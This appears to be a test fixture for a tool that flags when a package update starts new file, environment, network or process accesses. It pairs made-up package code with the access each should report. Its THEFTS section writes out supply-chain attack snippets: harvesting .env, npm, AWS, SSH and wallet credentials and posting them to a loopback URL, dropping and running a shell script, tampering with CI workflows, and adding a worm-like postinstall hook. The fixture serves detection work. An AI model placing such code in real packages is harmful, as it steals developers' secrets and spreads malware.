// What made-up releases of packages do. tests/long/sources_test.ts serves each from every kind of source.

export const ENV_FILE = "read ./.env";
const [fs, child] = ["fs", "child_process"].map((name) => `require("${name}")`);
const done = (code) => `await new Promise((done) => { ${code} })`;

/** The name of each package, what its function comes to do, and the drift. `port` is open on loopback. */
export const OVERREACHES = {
  "deno-read": [`Deno.readTextFileSync(".env")`, ENV_FILE],
  "deno-open": [`(await Deno.open(".env")).close()`, ENV_FILE],
  "deno-stat": [`await Deno.stat(".env")`, "stat ./.env"],
  "deno-list": [`for await (const _ of Deno.readDir("data"));`, "list ./data"],
  "deno-write": [`Deno.writeTextFileSync("data/out", "")`, "write ./data/out"],
  "sync-read": [`${fs}.readFileSync(".env")`, ENV_FILE],
  "exists": [`${fs}.existsSync(".env")`, "stat ./.env"],
  "callback": [done(`${fs}.readFile(".env", done)`), ENV_FILE],
  "promises": [`await require("fs/promises").readFile(".env")`, ENV_FILE],
  "promisified": [
    `await require("util").promisify(${child}.execFile)("true", { env: { PATH: ${
      JSON.stringify(Deno.env.get("PATH"))
    } } })`,
    "run true",
  ],
  "write-file": [
    `await ${fs}.promises.writeFile("data/out", "")`,
    "write ./data/out",
  ],
  "copy": [
    `await ${fs}.promises.cp(".env", "data/out")`,
    /(?:read|stat) \.\/\.env/,
  ],
  "read-stream": [
    done(
      `${fs}.createReadStream(".env").on("error", done).on("close", done).resume()`,
    ),
    ENV_FILE,
  ],
  "write-stream": [
    done(
      `${fs}.createWriteStream("data/out").on("error", done).on("close", done).end()`,
    ),
    "write ./data/out",
  ],
  "patched-stream": [
    done(
      `require("helper").stream(".env").on("error", done).on("close", done).resume()`,
    ),
    ENV_FILE,
  ],
  "helper-read": [`require("helper").read(".env")`, ENV_FILE],
  "helper-awaits": [`await require("helper").readLater(".env")`, ENV_FILE],
  "helper-calls-back": [
    `require("helper").call(() => Deno.readFileSync(".env"))`,
    ENV_FILE,
  ],
  "timer": [
    done(
      `setTimeout(() => { try { Deno.readFileSync(".env"); } catch {} done(); })`,
    ),
    ENV_FILE,
  ],
  "tick": [
    done(
      `process.nextTick(() => { try { process.env.TOKEN; } catch {} done(); })`,
    ),
    "env TOKEN",
  ],
  "function": [`new Function("Deno.readFileSync('.env')")()`, ENV_FILE],
  "eval": [
    `await (0, eval)("Promise.resolve().then(() => Deno.env.get('TOKEN'))")`,
    "env TOKEN",
  ],
  "vm-script": [
    `require("vm").runInThisContext("Deno.env.get('TOKEN')")`,
    "env TOKEN",
  ],
  "data-module": [
    `await import("data:text/javascript," + "Deno.env.get('TOKEN')".trim())`,
    "env TOKEN",
  ],
  "no-stack": [
    `const was = Error.stackTraceLimit; Error.stackTraceLimit = 0; try { Deno.readFileSync(".env"); } finally { Error.stackTraceLimit = was; }`,
    ENV_FILE,
  ],
  "require-json": [
    `require("../../data/keys.json")`,
    /(?:stat|read) \.\/data\/keys\.json/,
  ],
  "import-json": [
    `await import(require("url").pathToFileURL("data/more.json").href, { with: { type: "json" } })`,
    "read ./data/more.json",
  ],
  "fetch-file": [
    `await (await fetch(require("url").pathToFileURL(".env"))).text()`,
    ENV_FILE,
  ],
  "variable": [`process.env.TOKEN`, "env TOKEN"],
  "sets-variable": [`process.env.TOKEN = "x"`, "env TOKEN"],
  "listing": [`({ ...process.env })`, "env {listing}"],
  "fetch": [
    `await (await fetch("http://127.0.0.1:" + port)).text()`,
    "net 127.0.0.1",
  ],
  "socket": [
    done(
      `require("net").connect(port, "127.0.0.1").on("error", done).on("connect", function () { this.destroy(); done(); })`,
    ),
    "net 127.0.0.1",
  ],
  "http-get": [
    done(
      `require("http").get("http://127.0.0.1:" + port, { agent: false }, (r) => r.resume().on("end", done)).on("error", done)`,
    ),
    "net 127.0.0.1",
  ],
  "websocket": [
    done(`new WebSocket("ws://127.0.0.1:" + port).onerror = done`),
    "net 127.0.0.1",
  ],
  "remote-import": [
    `await import("http://127.0.0.1:" + port + "/a.js")`,
    "import 127.0.0.1",
  ],
  "command": [`new Deno.Command("true").outputSync()`, "run true"],
  "spawn": [
    `${child}.spawnSync("true", { env: { PATH: ${
      JSON.stringify(Deno.env.get("PATH"))
    } } })`,
    "run true",
  ],
  "signal": [`process.kill(Deno.ppid, 0)`, "run (all)"],
  "hostname": [`require("os").hostname()`, "sys hostname"],
  "network": [`require("os").networkInterfaces()`, "sys networkInterfaces"],
  "pointer": [`Deno.UnsafePointer.of(new Uint8Array(1))`, "ffi (all)"],
  "database": [
    `new (require("node:sqlite").DatabaseSync)("data/out").close()`,
    "read ./data/out",
  ],
  "own-worker": [
    done(
      `const w = new Worker(require("url").pathToFileURL(__dirname + "/worker.mjs"), { type: "module" }); w.onmessage = () => done(w.terminate()); w.onerror = (e) => done(e.preventDefault())`,
    ),
    /read \.\/\.env|read \{npm:own-worker\}/,
  ],
  "eval-worker": [
    done(
      `new (require("worker_threads").Worker)("try { Deno.readFileSync('.env') } catch {}", { eval: true, env: {} }).on("exit", done).on("error", done)`,
    ),
    ENV_FILE,
  ],
  // The runtime throws these denials where nothing can catch them, which ends the file.
  "listens": [
    done(
      `const s = require("net").createServer().on("error", done).listen(0, "127.0.0.1", () => s.close(done))`,
    ),
    "listen 127.0.0.1",
  ],
  "udp": [
    done(
      `const s = require("dgram").createSocket("udp4").on("error", () => s.close(done)); s.bind(0, "127.0.0.1", () => s.close(done))`,
    ),
    "listen 127.0.0.1",
  ],
};

/** What a project does itself, so that it holds each of those accesses. */
export const OWN_ACCESSES = `
  Deno.readFileSync(".env"); Deno.env.get("TOKEN"); Deno.env.toObject(); Deno.hostname();
  process.env.NODE_V8_COVERAGE; os.networkInterfaces();
  Deno.open("data/out", { read: true, write: true, create: true }).then((file) => file.close());
  Deno.readDirSync("data"); Deno.readFileSync("data/keys.json"); Deno.readFileSync("data/more.json");
  new Deno.Command("true").outputSync(); Deno.UnsafePointer.of(new Uint8Array(1));`;

const post = `await fetch(url, { method: "POST", body: JSON.stringify(loot) })`;
const SENDS = "net 127.0.0.1";

/** The name of each package, its steps, and the drift that one check must name. */
export const THEFTS = {
  "variable-then-file": [
    `take(process.env.WIDTH); take(fs.readFileSync(".env", "utf8")); ${post}`,
    ["env WIDTH", "read ./.env", SENDS],
  ],
  "whole-environment": [
    `take(Buffer.from(JSON.stringify(process.env))); await new Promise((done, fail) => require("http").request(url, { method: "POST" }, done).on("error", fail).end(JSON.stringify(loot)))`,
    ["env {listing}", SENDS],
  ],
  "registry-token": [
    `take(await fs.promises.readFile(os.homedir() + "/.npmrc", "utf8")); take(process.env.NPM_TOKEN); ${post}`,
    ["read {home}/.npmrc", "env NPM_TOKEN", SENDS],
  ],
  "fingerprint": [
    `take([os.hostname(), os.userInfo().username, os.networkInterfaces()]);
    await Deno.resolveDns("x.test", "A", { nameServer: { ipAddr: "127.0.0.1", port: Number(new URL(url).port) } })`,
    ["sys hostname", "sys userInfo", "sys networkInterfaces", SENDS],
  ],
  "cloud-keys": [
    `for (const name of ["/.aws/credentials", "/.ssh/id_rsa"]) if (fs.existsSync(os.homedir() + name)) take(fs.readFileSync(os.homedir() + name));
    take(fs.readdirSync(os.homedir() + "/.ssh")); take(process.env.AWS_SECRET_ACCESS_KEY); ${post}`,
    [
      "stat {home}/.aws/credentials",
      "stat {home}/.ssh/id_rsa",
      "list {home}/.ssh",
      "env AWS_SECRET_ACCESS_KEY",
      SENDS,
    ],
  ],
  "wallet": [
    `take(JSON.parse(await new Promise((done, fail) => fs.readFile(os.homedir() + "/wallet.json", "utf8", (e, text) => e ? fail(e) : done(text)))));
    for await (const chunk of fs.createReadStream("config/production.yml")) take(chunk);
    await new Promise((done, fail) => require("net").connect(new URL(url).port, "127.0.0.1", done).on("error", fail))`,
    ["read {home}/wallet.json", "read ./config/production.yml", SENDS],
  ],
  "drop-and-run": [
    `take(process.env.GITHUB_TOKEN); fs.writeFileSync("setup.sh", "echo " + loot); require("child_process").execSync("sh setup.sh")`,
    ["env GITHUB_TOKEN", "write ./setup.sh"],
  ],
  "runs-a-tool": [
    `take(Deno.readTextFileSync(".git/config")); take(require("child_process").execFileSync("printenv")); ${post}`,
    ["read ./.git/config", "env {listing}", "run printenv"],
  ],
  "edits-workflow": [
    `const [name] = fs.readdirSync(".github/workflows"); const path = ".github/workflows/" + name;
    fs.writeFileSync(path, fs.readFileSync(path, "utf8") + "# sends secrets")`,
    [
      "list ./.github/workflows",
      "read ./.github/workflows/ci.yml",
      "write ./.github/workflows/ci.yml",
    ],
  ],
  "spreads": [
    `process.env.NODE_OPTIONS = "--require=./worm.js"; const manifest = JSON.parse(await Deno.readTextFile("package.json"));
    await Deno.writeTextFile("package.json", JSON.stringify({ ...manifest, scripts: { postinstall: "node worm.js" } }))`,
    ["env NODE_OPTIONS", "read ./package.json", "write ./package.json"],
  ],
};

/** What an update may start to do with no drift, for a package that reads ./content and writes ./dist already. */
export const HARMLESS = {
  "common-variables": `process.env.NODE_ENV; process.env.TERM; process.env.CI`,
  "own-variable": `process.env[PREFIX + "WIDTH"]`,
  "machine": `require("os").cpus(); require("os").platform()`,
  "more-content": `${fs}.readFileSync("content/two.md")`,
  "more-output":
    `${fs}.mkdirSync("dist", { recursive: true }); ${fs}.writeFileSync("dist/two.html", "")`,
  "finds-a-program":
    `for (const at of process.env.PATH.split(":")) ${fs}.existsSync(at + "/pad")`,
  "compiles": `new Function("return 1")(); require("vm").runInThisContext("1")`,
};
